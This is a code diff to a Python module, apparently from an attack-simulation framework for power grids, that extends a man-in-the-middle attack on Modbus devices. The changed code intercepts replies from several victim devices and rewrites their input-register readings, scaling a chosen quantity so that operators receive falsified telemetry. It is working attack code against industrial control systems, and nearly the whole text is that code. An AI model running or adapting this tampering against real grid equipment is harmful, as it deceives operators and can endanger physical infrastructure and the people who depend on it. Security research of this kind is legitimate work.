@@ -9,9 +9,8 @@ from attacks.effects import misled
 from attacks.frames import modbus_function, segment, with_payload
 from attacks.interception import PoisonInterval, intercept
 from attacks.interface import Attack, Device, Effect, Foothold, Observations
-from powergrid.telemetry import Reading
+from powergrid.device_map import DeviceMap
 
-_REGISTERS = struct.Struct(">6H")
 _REGISTERS_AT, _READ_INPUT_REGISTERS = 9, 4
 
 
@@ -30,18 +29,22 @@ class Tamper(Attack):
         return device.protocol == "modbus"
 
     async def run(self, foothold: Foothold) -> None:
-        port = foothold.port(foothold.victims[0])
+        maps = {(each.ip, foothold.port(each)): foothold.points(each) for each in foothold.victims}
+
+        def falsify(reply: bytes, points: DeviceMap) -> bytes:
+            layout = struct.Struct(f">{points.register_count}H")
+            end = _REGISTERS_AT + layout.size
+            if len(reply) < end or modbus_function(reply) != _READ_INPUT_REGISTERS:
+                return reply
+            true = points.from_registers(layout.unpack_from(reply, _REGISTERS_AT))
+            false = true._replace(**{self.quantity: getattr(true, self.quantity) * self.scale})
+            return reply[:_REGISTERS_AT] + layout.pack(*points.to_registers(false)) + reply[end:]
 
         def forward(frame: bytes) -> None:
-            found = segment(frame)
-            reply = found.payload if found and found.source_port == port else b""
-            end = _REGISTERS_AT + _REGISTERS.size
-            altered = frame
-            if len(reply) >= end and modbus_function(reply) == _READ_INPUT_REGISTERS:
-                true = Reading.from_registers(_REGISTERS.unpack(reply[_REGISTERS_AT:end]))
-                false = true._replace(**{self.quantity: getattr(true, self.quantity) * self.scale})
-                registers = _REGISTERS.pack(*false.to_registers())
-                altered = with_payload(frame, reply[:_REGISTERS_AT] + registers + reply[end:])
+            found, altered = segment(frame), frame
+            if found and (points := maps.get((found.source, found.source_port))):
+                false = falsify(found.payload, points)
+                altered = frame if false == found.payload else with_payload(frame, false)
             foothold.send(altered, relayed=altered == frame)
 
         await intercept(foothold, self.poison_interval, forward)
